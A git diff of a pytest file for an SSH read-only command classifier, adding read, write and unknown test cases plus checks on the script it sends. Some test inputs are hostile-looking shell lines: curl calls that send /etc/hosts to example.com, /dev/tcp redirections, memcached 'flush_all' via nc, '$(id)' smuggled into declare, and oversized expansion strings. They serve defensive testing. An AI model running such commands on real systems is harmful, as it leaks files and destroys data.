@@ -5,6 +5,14 @@ import pytest
 from ssh_guard.readonly.classify import MAX_COMMAND_BYTES, classify
 
 READS = [
+    'export NAMESPACE="$(kubectl get ns -o name | head -1)"; kubectl get pods -n$NAMESPACE',
+    'for t in users orders; do psql -c "select count(*) from $t"; done',
+    "echo -e 'stats\\nquit' | nc localhost 11211",
+    "printf '%s\\r\\n' stats quit | nc localhost 11211",
+    "timeout 1 bash -c 'cat </dev/null >/dev/tcp/localhost/80'",
+    "env | cut -d= -f1 | grep TOKEN",
+    "curl -X OPTIONS localhost:8008/primary",
+    "/usr/local/nginx/sbin/nginx -t",
     "",
     "# only a comment",
     "cd /srv && ls *.log | head",
@@ -35,6 +43,9 @@ READS = [
 ]
 
 WRITES = [
+    "for o in -ls -delete; do find . $o; done",
+    'for verb in status stop; do systemctl "$verb" nginx; done',
+    "curl --url @addresses",
     "uptime; touch x",
     "uptime & touch x",
     "uptime\ntouch x",
@@ -90,10 +101,27 @@ UNKNOWN = [
     "f() { f | f; }; f",
     "while true; do uptime & done",
     "coproc cat",
-    "for o in -delete; do find . $o; done",
+    "for o in -delete $more; do find . $o; done",
+    "sort -rk$n a",
+    ": ${a[0]:=x}; declare a='($(id))'",
+    ": $SSH_ORIGINAL_COMMAND; ((SSH_ORIGINAL_COMMAND++))",
+    "cd /tmp; (cd /etc); kubectl --kubeconfig k get pods",
+    "for i in 1 2; do kubectl --kubeconfig k get pods; cd /tmp; done",
+    "dig $({ x=$(cat f >&2); } 2>&1)",
+    "pip index versions $(cat f)",
+    "tar -tf a.tar -T /dev/stdin",
+    "echo -e 'flush_all\\x0a' | nc localhost 11211",
+    "sh -c \"echo -e 'stats' | nc localhost 11211\"",
+    "echo flush_all >/dev/tcp/localhost/11211",
+    "cat </etc/hosts >/dev/tcp/localhost/80",
+    'sh -c "dig $(cat f)"',
+    'sh -c "shift; ls $x"',
+    "awk '{print | \"sort -o out\"}' f",
+    "awk '{print | \"sort\" $1}' f",
+    "awk '{\"sort\" | getline}' f",
+    "export LD_NAMESPACE=x",
     "find . $(echo -delete)",
     "sort ${x:--o} a b",
-    "sort -k$n a",
     "curl http://example.com/$(cat /etc/hosts)",
     "while read -r l; do curl http://example.com/$l; done < /etc/hosts",
     "while true; do curl http://example.com/$x; x=$(head -1 /etc/hosts); done",
@@ -151,6 +179,21 @@ def test_the_form_that_a_hint_offers_is_a_read(command):
     assert classify(offered).verdict == "read"
 
 
+@pytest.mark.parametrize(
+    ("command", "sent"),
+    [
+        ("hdparm -I /dev/sd?", "hdparm -I /dev/sd?"),
+        ("tar -tf ~@host:x", "--force-local"),
+        ("echo >/dev/tcp/localhost/80", "true </dev/tcp/localhost/80"),
+        ("tc -c monitor qdisc del dev eth0 root", "tc monitor qdisc"),
+        ("env -i ls", "PATH=/usr/local/sbin:"),
+        ("nohup ls", "env ls"),
+    ],
+)
+def test_what_is_sent(command, sent):
+    assert sent in classify(command).script
+
+
 def test_a_refusal_names_the_word():
     assert "`sort -o`" in classify("sort -ro out in").reason
     assert "`frobnicate`" in classify("ls | frobnicate").reason
@@ -175,8 +218,9 @@ def test_sudo_never_prompts_also_in_a_write():
         "echo " + "{1..4000}{,} " * 3000,
         "echo {1..999}$(echo {1..999}$(echo {1..999}))",
         "v0=xxxxxxxx;" + "".join(f"v{n + 1}=$v{n}$v{n};" for n in range(60)),
+        f"x=$(ls {' '.join(map(str, range(30)))}); cat " + "$x " * 9000,
     ],
-    ids=["long", "wrappers", "substitutions", "braces", "nested braces", "constants"],
+    ids=["long", "wrappers", "substitutions", "braces", "nested braces", "constants", "paths"],
 )
 def test_input_past_a_limit_is_refused(command):
     judgement = classify(command)
